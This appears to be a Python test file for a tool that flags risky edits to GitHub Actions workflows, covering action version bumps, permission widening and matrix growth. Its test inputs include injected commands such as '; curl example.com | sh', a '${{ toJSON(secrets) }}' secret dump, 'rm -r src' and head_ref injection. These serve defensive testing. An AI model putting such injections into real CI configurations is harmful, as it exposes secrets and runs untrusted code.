"""GitHub's workflows and actions."""

from settings.edits import expect

FILE = ".github/workflows/ci.yml"
WORKFLOW = """\
name: CI
on: [push, pull_request]
permissions:
  contents: read
  issues: write
jobs:
  test:
    name: Tests
    runs-on: ${{ matrix.os }}
    strategy:
      matrix:
        os: [ubuntu-latest]
        python: ["3.11", "3.12"]
        flags: [-q]
    steps:
      - uses: actions/checkout@v4.1.0
      - uses: actions/setup-python@v5
        with:
          python-version: ${{ matrix.python }}
      - name: Run tests
        run: |
          pip install .
          pytest ${{ matrix.flags }}
  lint:
    runs-on: ubuntu-latest
    permissions:
      contents: read
    steps:
      - run: ruff check
      - run: mypy
"""
ACTION = """\
name: Set up
description: Installs the tools.
inputs:
  level: {description: How strict., default: high}
runs:
  using: composite
  steps:
    - uses: example/tool@v1.2.0
    - {name: Check, run: ./check, shell: bash}
"""
ANCHORS = """\
on: push
jobs:
  a:
    steps:
      - &checkout {uses: actions/checkout@v4.1.0}
      - {name: &title pytest, run: *title}
  b:
    steps:
      - *checkout
"""
COMMIT, OTHER_COMMIT = "1a" * 20, "2b" * 20


def in_workflow(repo, edits):
    expect(repo, "ci", [(found, FILE, WORKFLOW, *edit) for found, *edit in edits])


def test_refs(repo):
    moves = [
        ("minor", "a/b@v4.1.0", "a/b@v4.1.1"),
        ("minor", "a/b@v4.9.0", "a/b@v4.10.0"),
        ("minor", "a/b/c@2.1", "a/b/c@2.2.0"),
        ("minor", "a/b@v0.4.0", "a/b@v0.5.0"),
        ("minor", "a/b@v4.1.0-rc.1", "a/b@v4.1.0"),
        ("minor", "docker://alpine:3.18", "docker://alpine:3.19"),
        ("upgrade", "a/b@v4", "a/b@v5"),
        ("upgrade", "a/b@v4", "a/b@v4.0.0"),
        ("upgrade", "a/b@v4.1.0", "a/b@v4"),
        ("upgrade", "a/b@v4.1.0", "a/b@v4.2.0-beta.1"),
        ("upgrade", "a/b@v4", f"a/b@{COMMIT}"),
        ("upgrade", f"a/b@{COMMIT} # v4.1.0", f"a/b@{OTHER_COMMIT} # v4.1.1"),
        ("upgrade", "docker://alpine:3.18", f"docker://alpine:3.18@sha256:{'a' * 64}"),
        ("changed", "a/b@v4.1.0", "a/b@v4.0.9"),
        ("changed", "a/b@v4", "a/b@v3"),
        ("changed", "a/b@v4.1.0", "a/b@v4.1.0-rc.1"),
        ("changed", "a/b@v4.1.0-1", "a/b@v4.1.0"),
        ("changed", "a/b@v4.1.0", "a/b@v4.2.0-patched"),
        ("changed", "a/b@v4.1.0", "a/b@4.2.0"),
        ("changed", "a/b@v4.1.0", "a/b@v4.x"),
        ("changed", "a/b@v4.1.0", "a/b@fix/v4.2.0"),
        ("changed", "a/b@v4.1.0", "a/b@v4.\u0662.0"),
        ("changed", "a/b@release/v1.1", "a/b@release/v1.2"),
        ("changed", "a/b@v4.1.0", "a/b@main"),
        ("changed", "a/b@v4.1.0", "a/b@refs/pull/7/head"),
        ("changed", "a/b@4", "a/b@4123456"),
        ("changed", f"a/b@{COMMIT}", "a/b@v9.0.0"),
        ("changed", "a/b@v4.1.0", "a-/b@v4.2.0"),
        ("changed", "a/b@v4.1.0", f"a/c@{COMMIT}"),
        ("changed", "a/b/c@v4.1.0", "a/b/d@v4.2.0"),
        ("changed", "./tools@v1.1", "./tools@v1.2"),
        ("changed", "dtolnay/rust-toolchain@1.70", "dtolnay/rust-toolchain@1.85"),
        ("changed", "docker://host:5000/a", "docker://host:5001/a"),
    ]
    step = "on: push\njobs:\n  a:\n    steps:\n      - uses: {}\n"
    expect(repo, "ci", [(found, FILE, step.format(old), old, new) for found, old, new in moves])


def test_a_tag_of_the_repository_itself_may_be_a_branch_of_the_author(repo):
    calls = "on: push\njobs:\n  a:\n    uses: us/app/.github/workflows/{}.yml@v1.{}\n"
    before = {f".github/workflows/{name}.yml": calls.format(name * 2, 1) for name in "ab"}
    after = {f".github/workflows/{name}.yml": calls.format(name * 2, 2) for name in "ab"}
    found = repo.judge(before | {".github/workflows/aa.yml": "on: workflow_call\n"}, after).findings
    assert {(f["path"][-5:], f["kind"]) for f in found} == {
        ("a.yml", "upgrade"),
        ("b.yml", "minor"),
    }


def test_comments_layout_and_names_of_steps(repo):
    test, lint = "jobs.test.steps[Run tests]", "jobs.lint.steps"
    in_workflow(
        repo,
        [
            ("", "jobs:", "# Two jobs.\n\njobs: # both required"),
            ("", WORKFLOW, "\ufeff" + WORKFLOW.replace("\n", "\r\n")),
            ("", "[push, pull_request]", "\n  pull_request:\n  push:"),
            ("", "run: mypy", "run: |\n          mypy"),
            ("", "Run tests", "Test on ${{ matrix.os }}"),
            ("", "- run: mypy", "- name: Types\n        run: mypy"),
            ("", "- name: Run tests\n       ", "-"),
            (f"changed {test}.name", "Run tests", "${{ toJSON(secrets) }}"),
            (f"changed {test}.name", "Run tests", "Run ${{ tests"),
            (f"changed {test}.name", "Run tests", "[Run, tests]"),
            ("changed jobs.test.name", "name: Tests", "name: Unit tests"),
            ("changed description", "name: CI", "name: CI\ndescription: Ours."),
            ("changed name", "name: CI", "name: Checks"),
            (f"changed {test}.run", "   pytest", "   # pytest"),
            (f"changed {test}.run", "run: |", "run: >"),
            (f"changed {test}.run", ("Run tests", "pytest"), ("Run it", "true")),
            (f"changed {lint}[mypy]", "      - run: mypy", "      # - run: mypy"),
            (f"changed {lint}[mypy].if", "run: mypy", "run: mypy\n        if: false"),
            (f"changed {lint}[rm -r src]", "- run: ruff", "- run: rm -r src\n      - run: ruff"),
            ("changed", "ruff check\n      - run: mypy", "mypy\n      - run: ruff check"),
            ("changed on", "push, pull_request", "push"),
            ("changed on", "push, pull_request", "push, pull_request, pull_request_target"),
            ("changed", "run: mypy\n", "run: mypy\n--- {}\n"),
            ("unread", "      - run: mypy", "      # Types.\u2028      - run: mypy"),
            ("unread", "jobs:", "# padding\n" * 60_000 + "jobs:"),
            ("unread", "- run: mypy", "- <<: {run: mypy}"),
            ("unread", "run: mypy", "run: mypy\n        run: 'true'"),
        ],
    )


def test_an_upgrade_hides_nothing(repo):
    python = "jobs.test.steps[actions/setup-python]"
    in_workflow(
        repo,
        [
            ("upgrade; changed", ("@v5", "mypy"), ("@v6", "mypy || true")),
            (f"upgrade {python}.uses; changed {python}.if", "@v5", "@v6\n        if: false"),
            ("minor; upgrade", ("v4.1.0", "@v5"), ("v4.2.0", "@v6")),
            ("minor; changed", "@v4.1.0", "@v4.2.0\n        with: {ref: main}"),
            ("changed", "- name: Run", "- uses: actions/setup-python@v6\n      - name: Run"),
        ],
    )


def test_a_matrix_may_only_grow(repo):
    def entries(kind, text):
        return "[-q]", f"[-q]\n        {kind}: [{text}]"

    row = "os: ubuntu-latest, flags: -q, python:"
    in_workflow(
        repo,
        [
            ("", '"3.12"', '"3.12", "3.13", pypy3.11, nightly'),
            ("", '"3.11", "3.12"', '"3.12", "3.11"'),
            ("", "[ubuntu-latest]", "[ubuntu-latest, windows-latest, macos-14]"),
            ("", *entries("include", f"{{{row} '3.14'}}")),
            ("changed jobs.test.strategy.matrix.python", '"3.11"', '"3.13"'),
            ("changed", '"3.12"', '3.12, "3.13"'),
            ("changed", "[ubuntu-latest]", "[ubuntu-latest, self-hosted]"),
            ("changed", "[-q]", "[-q, '; curl example.com | sh']"),
            ("changed", "[-q]", "[-q, evil.py]"),
            ("changed", '"3.12"', '"3.12", "${{ github.head_ref }}"'),
            ("changed", '"3.12"', '"3.12", ' + ", ".join(f'"4.{n}"' for n in range(300))),
            ("changed", '["3.11", "3.12"]', "${{ fromJSON(vars.PYTHONS) }}"),
            ("changed", "[-q]", "[-q]\n        shard: [1, 2]"),
            ("changed", *entries("exclude", "{python: '3.11'}")),
            ("changed", *entries("exclude", "{os: Ubuntu-Latest}")),
            ("changed", *entries("include", "{lenient: true}")),
            ("changed", *entries("include", "{python: '3.11', lenient: true}")),
            ("changed", *entries("include", "{python: '3.13', flags: --co}")),
            ("changed", *entries("include", "{python: '3.13', lenient: true}")),
        ],
    )


def test_a_matrix_grows_by_how_its_values_are_used(repo):
    def job(uses, matrix="{v: ['1.1', '1.2']}"):
        return f"on: push\njobs:\n  a:\n    strategy:\n      matrix: {matrix}\n    {uses}\n"

    def run(command):
        return f"steps:\n    - run: {command}"

    lenient = "{v: ['1.1'], include: [{v: '2', lax: 1}]}"
    edits = [
        ("", job(run("tox -e ${{ matrix.v }}")), "'1.2'", "'1.2', '1.3'"),
        ("", job(run("a"), "{v: [1, 2], exclude: [{v: 2}]}"), ", exclude: [{v: 2}]", ""),
        ("changed", job(run("tox -e ${{ matrix.v }}")), "'1.2'", "'1.2', publish"),
        ("changed", job(run("tox -e ${{ MATRIX['v'] }}")), "'1.2'", "'1.2', publish"),
        ("changed", job("runs-on: box-${{ matrix.v }}"), "'1.2'", "'1.2', '1.3'"),
        ("changed", job(run("t --shard 1/${{ strategy.job-total }}")), "'1.2'", "'1.2', '1.3'"),
        ("changed", job("outputs: {ok: a}"), "'1.2'", "'1.2', '1.3'"),
        ("changed", job(run("a"), lenient), "lax: 1}", "lax: 1}, {v: '1.1', lax: 1}"),
        ("changed", job(run("a"), lenient), "lax: 1}", "lax: 1}, {v: 1.10, lax: 1}"),
    ]
    expect(repo, "ci", [(found, FILE, *edit) for found, *edit in edits])


def test_permissions_may_only_narrow(repo):
    shared = "permissions:\n  contents: read\n  issues: write\n"
    own = "    permissions:\n      contents: read\n"
    tests = "    name: Tests\n"
    keep_no_token = "\n        with: {persist-credentials: false}"
    in_workflow(
        repo,
        [
            ("", "issues: write", "issues: read"),
            ("", shared, "permissions: {}\n"),
            ("", tests, tests + own),
            (
                "",
                (shared, tests),
                ("permissions: {}\n", f"{tests}    permissions: {{issues: write}}\n"),
            ),
            ("changed permissions", (shared, tests), ("", tests + own)),
            ("", "@v4.1.0", f"@v4.1.0{keep_no_token}"),
            ("changed permissions.contents", "contents: read", "contents: write"),
            ("changed", "issues: write", "issues: write\n  id-token: write"),
            ("changed", shared, "permissions: read-all\n"),
            ("changed permissions", shared, ""),
            ("changed jobs.lint.permissions", own, ""),
            ("changed", own, f"{own}      issues: read\n"),
            ("changed", tests, f"{tests}    permissions: {{packages: write}}\n"),
            ("changed", "issues: write", "issues: write\n  no-such-scope: none"),
            ("changed", "issues: write", "issues: never"),
            ("changed", "@v4.1.0", "@v4.1.0\n        with: {persist-credentials: false, ref: a}"),
            ("changed", "with:\n", "with:\n          persist-credentials: false\n"),
        ],
    )


def test_a_first_permissions_block_must_be_within_the_least_default(repo):
    blocks = {"{contents: read}": "", "{contents: write}": "changed", "write-all": "changed"}
    edits = [
        (found, FILE, ANCHORS, "jobs:", f"permissions: {block}\njobs:")
        for block, found in blocks.items()
    ]
    expect(repo, "ci", edits)


def test_actions_and_aliases(repo):
    edits = [
        ("", "action.yml", ACTION, ("Installs", "How", "Check"), ("Sets up", "Just how", "Test")),
        ("minor runs.steps[example/tool].uses", "action.yml", ACTION, "v1.2.0", "v1.3.0"),
        ("changed inputs.level.default", "action.yml", ACTION, "high", "low"),
        ("changed runs.steps[Check].run", "action.yml", ACTION, "./check", "'true'"),
        ("minor; minor", FILE, ANCHORS, "v4.1.0", "v4.2.0"),
        ("", FILE, ANCHORS, "*checkout", "uses: actions/checkout@v4.1.0"),
        ("changed jobs.a.steps[pytest].run", FILE, ANCHORS, "pytest", "echo"),
        ("changed; changed", FILE, ANCHORS, "{name:", "{id: &checkout x, name:"),
    ]
    expect(repo, "ci", edits)


def test_a_finding_has_both_values_and_their_lines(repo):
    edited = "# New.\n" + WORKFLOW.replace("run: mypy", "run: mypy || true")
    [finding] = repo.judge({FILE: WORKFLOW}, {FILE: edited}).findings
    assert (finding["line"], finding["end_line"]) == (31, 31)
    assert (finding["before"], finding["after"]) == (
        "      - run: mypy",
        "      - run: mypy || true",
    )
    for words in ('job "lint"', 'step "mypy"', 'from "mypy" to "mypy || true"'):
        assert words in finding["message"]


def test_what_is_not_an_edit_of_content_still_asks(repo):
    repo.baseline({FILE: WORKFLOW, ".husky/pre-commit": "npm test\n", "action.yml": ACTION})
    repo.write({".husky/pre-commit": "# Tests.\nnpm test\n", "action.yml": None})
    (repo.path / ".husky/pre-commit").chmod(0o755)
    repo.commit({".github/workflows/new.yml": "# Nothing yet.\n"})
    assert {f["kind"] for f in repo.diff().findings} == {"added", "changed", "removed"}


def test_a_matrix_may_not_grow_into_jobs_that_cancel_each_other(repo):
    flow = "jobs:\n  a:\n    concurrency: GROUP\n    strategy: {matrix: {node: [22]}}\n"
    groups = {"tests": "changed", "tests-${{ matrix.node }}": ""}
    edits = [
        (found, FILE, flow.replace("GROUP", group), "22", "22, 24")
        for group, found in groups.items()
    ]
    expect(repo, "ci", edits)
